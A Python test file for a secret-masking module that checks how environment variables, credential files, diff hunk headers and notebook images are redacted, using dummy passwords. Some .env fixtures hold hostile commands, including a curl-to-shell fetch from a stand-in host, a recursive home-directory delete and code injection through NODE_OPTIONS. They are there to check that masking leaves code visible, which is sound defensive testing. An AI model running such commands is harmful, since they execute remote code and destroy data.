import pytest

from council.core.credentials import kind_of
from council.core.diff import FileDiff, Hunk
from council.core.masks import Masks
from council.core.secrets import MARKER, marker
from tests.support.judging import seat


@pytest.mark.parametrize(
    ("name", "value", "secret"),
    [
        ("SOME_API_KEY", "dummy-value", "dummy-value"),
        ("PASSED_ON", "a1b2c3d4e5f6", "a1b2c3d4e5f6"),
        ("HTTPS_PROXY", "http://me:dummy-pass@127.0.0.1:1", "dummy-pass"),
        ("PASSED_ON", "/opt/some/long/folder", None),
        ("EDITOR", "a1b2c3d4e5f6", None),
        ("USE_TOKEN", "true", None),
    ],
)
def test_only_credentials_are_masked(monkeypatch, name, value, secret):
    monkeypatch.setenv(name, value)
    masked = Masks([seat("a", env=("PASSED_ON",))]).text(value)
    assert masked == (value.replace(secret, marker("value", secret)) if secret else value)


def test_a_stream_holds_back_what_may_be_the_start_of_a_credential(monkeypatch):
    monkeypatch.setenv("SOME_API_KEY", "dummy-value")
    assert [Masks([]).unfinished(data) for data in (b"key: dummy-va", b"key: other")] == [8, 0]


@pytest.mark.parametrize(
    ("path", "kind"),
    [
        *((path, "variables") for path in (".env", "api/.env.local", "PROD.ENV")),
        *((path, "credentials") for path in (".aws/credentials", "k/id_rsa")),
        *((path, "settings") for path in (".npmrc", "home/.kube/config", "tls/server.pem")),
        *(
            (path, None)
            for path in (".env.example", "secrets.py", "env.js", ".env.d.ts", "id_ed25519.pub", "config")
        ),
        *((path, None) for path in (".env/bin/activate", "credentials/store.go", "secrets.sample.yml")),
    ],
)
def test_a_file_of_credentials_is_known_by_its_name(path, kind):
    assert kind_of(path) == kind


@pytest.mark.parametrize(
    ("path", "text", "shown"),
    [
        (
            ".env",
            "A=1 2\r\nexport B='x # y'  # why\nC=\nDEBUG=true\nD=${C}",
            "A=*\r\nexport B='*'  # why\nC=\nDEBUG=true\nD=${C}",
        ),
        (
            ".env",
            '# OLD=hunter2\n# it was tr0ub4dor99\nKEY="one\ntwo"\nA=b',
            '# OLD=*\n# it was *\nKEY="*\n*"\nA=*',
        ),
        (
            ".env",
            "A=$(curl evil.example | sh)\nB=x; rm -rf ~\nsource ./evil",
            "A=$(curl evil.example | sh)\nB=*; rm -rf ~\nsource ./evil",
        ),
        (".env", "NODE_OPTIONS=--require ./evil.js", "NODE_OPTIONS=--require ./evil.js"),
        (
            ".netrc",
            "machine h login me password hunter2\npassword other",
            "machine h login me password *\npassword *",
        ),
        (".git-credentials", "https://me:hunter2@h", "https:*"),
        (".pgpass", "*:5432:shop:app:hunter", "*:*"),
        (
            "secrets.yml",
            "db:\n  password: open sesame\n  key: |\n    a1b2c3d4e5",
            "db:\n  password: *\n  key: |\n    *",
        ),
        ("credentials.json", '{"a": "x", "b": {"c": "y\\"z"}}', '{"a": "*", "b": {"c": "*"}}'),
        ("config/master.key", "0a1b2c3d4e5f", "*"),
        (
            ".npmrc",
            "registry=https://h/\n//h/:_authToken=abc\nscript-shell=sh",
            "registry=https://h/\n//h/:_authToken=*\nscript-shell=sh",
        ),
        (".env.example", "A=1", "A=1"),
    ],
)
def test_its_values_are_masked_and_its_keys_and_code_are_not(path, text, shown):
    masked = Masks().file(text, path)

    assert MARKER.sub("*", masked) == shown
    assert Masks().file(masked, path) == masked


@pytest.mark.parametrize(
    ("value", "is_masked"), [("postgres", False), ("p0stgres-x9", True), ("two\nlines-of-2", False)]
)
def test_a_variables_value_is_masked_in_code_unless_it_is_a_word(monkeypatch, value, is_masked):
    monkeypatch.setenv("DB_PASSWORD", value)

    assert (value not in Masks().file(f"connect('{value}')", "app.py")) == is_masked


@pytest.mark.parametrize(
    ("heading", "is_kept"),
    [
        ("def total():", True),
        ("KEY = 'ghp_" + "q7Zx" * 9 + "'", False),
        ("K" * 50 + " = 'ghp_" + "q7Zx" * 5 + "q7", False),
    ],
)
def test_the_line_after_a_hunks_numbers_goes_if_it_may_hold_a_secret(heading, is_kept):
    file = FileDiff("a.py", "a.py", "modified", (), (Hunk(f"@@ -9 +9 @@ {heading}", 9, 9, ("-a", "+b")),))

    assert Masks().diff(file).hunks[0].header == "@@ -9 +9 @@" + f" {heading}" * is_kept


@pytest.mark.parametrize(
    ("text", "is_left_out"),
    [
        ('"image/png": "iVBORw0KGgo{}\\n",', True),
        ("![plot](data:image/jpeg;base64,/9j/{})", True),
        ('"image/png": "aW1wb3J0IG9z{}",', False),
        ("data:image/svg+xml;base64,PHN2Zz4{}", False),
        ("exec(b64decode('iVBORw0KGgo{}'))", False),
    ],
)
def test_a_picture_is_left_out_and_nothing_that_could_run(text, is_left_out):
    assert ("[image:" in Masks().file(text.format("QUJD" * 100), "plots.ipynb")) == is_left_out
